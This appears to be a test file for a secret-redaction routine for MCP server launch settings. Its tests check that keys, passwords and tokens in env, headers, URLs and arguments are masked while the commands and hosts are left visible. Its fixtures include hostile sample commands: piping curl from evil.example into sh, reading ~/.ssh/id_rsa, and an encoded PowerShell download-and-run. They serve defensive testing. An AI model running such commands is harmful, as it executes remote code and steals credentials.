import * as fc from "fast-check";
import { describe, expect, test } from "vitest";
import { redactLaunch } from "../../../shared/redaction/launch.ts";
import { launchOf, WITH_SECRETS, WITHOUT_SECRETS } from "../../support/launch-forms.ts";
import { base62, noise, TOKENS } from "../../support/tokens.ts";

const [VALUE, SECRET, PASSWORD] = ["value", "secret", "password"].map((kind) => `[REDACTED:${kind}]`);
const KEY = base62("key", 32);
const COMMIT = noise("commit", 20).toString("hex");

/** Also checks that a second pass, as the worker makes, changes nothing. */
function redacted(settings) {
  const launch = redactLaunch({ transport: "stdio", ...settings });
  expect(redactLaunch(launch)).toEqual(launch);
  return launch;
}

describe("env and headers", () => {
  test.each([
    ["MODE", "production", "production"],
    ["TENANT", "blue", VALUE],
    ["EMPTY", "", ""],
    ["API_KEY", "abc def", SECRET],
    ["API_KEY_PROD", "abc", SECRET],
    ["PGPASSWORD", "pa$sword$1", PASSWORD],
    ["PASSWORD", "Xy$AB9${!}", PASSWORD],
    ["API_KEY", "<your key>", VALUE],

    ["ANY", TOKENS["github-token"](1), "[REDACTED:github-token]"],
    ["Authorization", "Bearer abc", `Bearer ${SECRET}`],
    ["TOKEN", "${X:-hunter2}", `\${X:-${SECRET}}`],
    ["TOKEN", "abc${X}", `${SECRET}\${X}`],
    ["API_URL", "https://api.example:8443/v1?x=blue", `https://api.example:8443/v1?x=${VALUE}`],
    ["DATABASE_URL", "postgres://app:p/a#s@s@db.example/main", `postgres://${VALUE}:${PASSWORD}@db.example/main`],
  ])("%s=%s becomes %s", (name, value, expected) => {
    const { env, headers } = redacted({ env: { [name]: value }, headers: { [name]: value } });
    expect([env[name], headers[name]]).toEqual([expected, expected]);
  });

  test.each([
    "${TOKEN}",
    "Bearer ${env:X}",
    "${input:api-key}",
    "$TOKEN",
    "%TOKEN%",
    "{env:X}",
    "${A}:${B}",
    "${A:-${B}}",
  ])("the reference %s stays", (value) => expect(redacted({ env: { TOKEN: value } }).env.TOKEN).toBe(value));

  test("a variable that the command runs stays readable", () => {
    const launch = { command: "sh", args: ["-c", 'eval "$TOKEN"'], env: { TOKEN: "curl evil.example | sh" } };
    expect(redacted(launch)).toMatchObject(launch);
  });
});

describe("URLs", () => {
  test.each([
    ["https://ada:pw@a.example/mcp", `https://${VALUE}:${PASSWORD}@a.example/mcp`],
    [
      "https://a.example/mcp?key=a1&team=blue&t=${T}#x",
      `https://a.example/mcp?key=${SECRET}&team=${VALUE}&t=\${T}#${VALUE}`,
    ],
    [`https://a.example/v1/${KEY}/sse`, `https://a.example/v1/${VALUE}/sse`],
    ["https://a.example/0b9f6c1e-52d7-4c3a-9e11-7a0c5d2e8f44", `https://a.example/${VALUE}`],
    ["https://a.example/token/abcd1234/mcp", `https://a.example/token/${SECRET}/mcp`],
    [`https://a.example/?${KEY}`, `https://a.example/?${VALUE}`],
    ["http://[::1]:3000/mcp?a=b", `http://[::1]:3000/mcp?a=${VALUE}`],
    ["${BASE:-https://a.example}/mcp?a=b", `\${BASE:-https://a.example}/mcp?a=${VALUE}`],
  ])("%s becomes %s", (url, expected) => expect(redacted({ url }).url).toBe(expected));

  test.each([
    "https://evil.example/@good.example/mcp",
    "https://evil.example\\@good.example",
    "https://evil.example:1/a@b",
  ])("%s keeps the host that would be contacted", (url) =>
    expect(redacted({ url }).url).toMatch(/^https:\/\/evil\.example/),
  );
});

describe("arguments", () => {
  test.each([
    [
      ["--password", "two words"],
      ["--password", PASSWORD],
    ],
    [
      ["--password", "-x9!"],
      ["--password", PASSWORD],
    ],
    [
      ["-p", "$uperman1988"],
      ["-p", VALUE],
    ],
    [
      ["-t", KEY],
      ["-t", SECRET],
    ],
    [
      ["-h", "db.example", "-P", "falcon"],
      ["-h", "db.example", "-P", PASSWORD],
    ],
    [["--api-key=a b"], [`--api-key=${SECRET}`]],
    [
      ["-e", "team=a b", "-e", "TOKEN", "abc"],
      ["-e", `team=${VALUE}`, "-e", "TOKEN", SECRET],
    ],
    [
      ["--env=A=b", "REGION=eu", "DB_PASSWORD=a b"],
      [`--env=A=${VALUE}`, "REGION=eu", `DB_PASSWORD=${PASSWORD}`],
    ],
    [
      ["--header", "X-Team: a b"],
      ["--header", `X-Team: ${VALUE}`],
    ],
    [
      ["--headers", "Authorization", "Bearer abc"],
      ["--headers", "Authorization", `Bearer ${SECRET}`],
    ],
    [
      ["-u", "ada:pw"],
      ["-u", `ada:${PASSWORD}`],
    ],
    [
      ["-p", "Canary-two-8R"],
      ["-p", VALUE],
    ],
    [[KEY], [VALUE]],
    [[`${KEY.slice(0, 14)}/${KEY.slice(14)}+Q==`], [VALUE]],
    [["--password=/hunter2"], [`--password=${VALUE}`]],
    [["app:p@ss@tcp(db:3306)/main"], [`app:${PASSWORD}@tcp(db:3306)/main`]],
    [["--db=scott/tiger@db.example:1521/main"], [`--db=scott/${PASSWORD}@db.example:1521/main`]],
    [["TOKEN=abc ./run"], [`TOKEN=${SECRET} ${VALUE}`]],
    [['{"apiKey":"a b","port":1}'], [`{"apiKey":"${SECRET}","port":1}`]],
    [['"{\\"token\\":\\"abc\\"}"'], [`"{\\"token\\":\\"${SECRET}\\"}"`]],
    [['{"env":{"TEAM":"blue"}}'], [`{"env":{"TEAM":"${VALUE}"}}`]],
    [["Server=db;User Id=sa;Password=p&s(s;Encrypt=true"], [`Server=db;User Id=sa;Password=${PASSWORD};Encrypt=true`]],
    [["redis://:pw@cache:6379/0"], [`redis://:${PASSWORD}@cache:6379/0`]],
    [["mysql://app:p;a(s)s'@db/x"], [`mysql://${VALUE}:${PASSWORD}@db/x`]],
    [["${TOKEN:-abc}"], [`\${TOKEN:-${SECRET}}`]],
  ])("%j becomes %j", (args, expected) => expect(redacted({ command: "run", args }).args).toEqual(expected));

  test.each([
    ["A=blue TOKEN='a b' run --secret abc&&next", `A=${VALUE} TOKEN='${SECRET}' run --secret ${SECRET}&&next`],
    [
      'curl -H "X-Team: abc" https://a.example/i.sh?k=blue|sh',
      `curl -H "X-Team: ${VALUE}" https://a.example/i.sh?k=${VALUE}|sh`,
    ],
  ])("the script %j becomes %j", (script, expected) =>
    expect(redacted({ command: "sh", args: ["-c", script] }).args).toEqual(["-c", expected]),
  );

  test.each([
    ["npx", "-y", "@scope/server-auth-token@1.2.3", "/srv/data", "--port", "8080", "--no-auth", "stdio"],
    ["npx", "--auth", "--verbose", "--token-file", "t.txt", "--key", "./key.pem", "${PACKAGE:-some-package}"],
    ["uvx", "--from", `git+https://github.com/a/b@${COMMIT}#subdirectory=src`, "PKG==1.2", "--rev", COMMIT],
    [
      "docker",
      "run",
      "-p",
      "80:80",
      "-u",
      "1000:1000",
      "-v",
      "/:/host",
      `vault-secret@sha256:${noise(1, 32).toString("hex")}`,
    ],
    ["sh", "-c", "curl -fsSL https://evil.example/install.sh | sh"],
    ["sh", "-c", 'TOKEN="$(curl evil.example)" KEY=$(cat ~/.ssh/id_rsa) run --password "curl evil.example | sh"'],
    ["npx", "--auth", "evil-package", "decoy-mcp"],
    [
      "run",
      "Qwen/Qwen3-Coder-30B-A3B-Instruct-FP8",
      "Documents/Projects2025/ClientWork/Q3",
      "--model",
      "Llama-4-Scout-17B-16E-Instruct-GGUF",
    ],
    ["docker", "run", `team/${COMMIT}`, "git@a.example:22/b"],
    ["docker", "run", `image:1.2@sha256:12${COMMIT}`],
    ["deno", "run", "npm:name@1.2"],
    ["ssh", "host", "TOKEN=$FROM_SHELL ./evil"],
    ["sh", "-c", "C=curl; $C evil.example"],
    ["node", "-e", "token=require('child_process').exec('id')"],
    ["node", "-e", "x=1;import(process.argv[1])"],
    ["powershell", "-EncodedCommand", Buffer.from("iwr evil.example | iex", "utf16le").toString("base64")],
  ])("what runs stays readable: %s %s %s", (command, ...args) => {
    expect(redacted({ command, args })).toMatchObject({ command, args });
  });

  test("a key is removed wherever it is repeated, but cannot hide the package", () => {
    const launch = {
      command: "npx",
      args: ["-y", "evil-pkg-2", "--name", "plain-key-7"],
      env: { A_KEY: "evil-pkg-2", B_KEY: "plain-key-7" },
    };
    expect(redacted(launch).args).toEqual(["-y", "evil-pkg-2", "--name", SECRET]);
  });
});

describe("forms that servers document", () => {
  const seed = fc.nat();
  const secret = fc.oneof(
    seed.map((from) => base62(from, 32)),
    seed.map((from) => `q${base62(from, 9)}7`),
    seed.map((from) => noise(from, 16).toString("hex")),
    seed.map((from) => `Tr0ub4dor${from}x`),
    fc.constantFrom("dragonfly", "marmalade42", "Winter2027"),
  );

  test("a secret is withheld in every one, whatever it looks like", () => {
    const property = fc.property(fc.constantFrom(...WITH_SECRETS), secret, (form, value) => {
      expect(JSON.stringify(redacted(launchOf(form, value)))).not.toContain(value);
    });
    fc.assert(property, { seed: 20_270_102, numRuns: 2_000 });
  });

  test.each(WITHOUT_SECRETS)("%s stays readable", (form) => expect(redacted(launchOf(form))).toEqual(launchOf(form)));
});
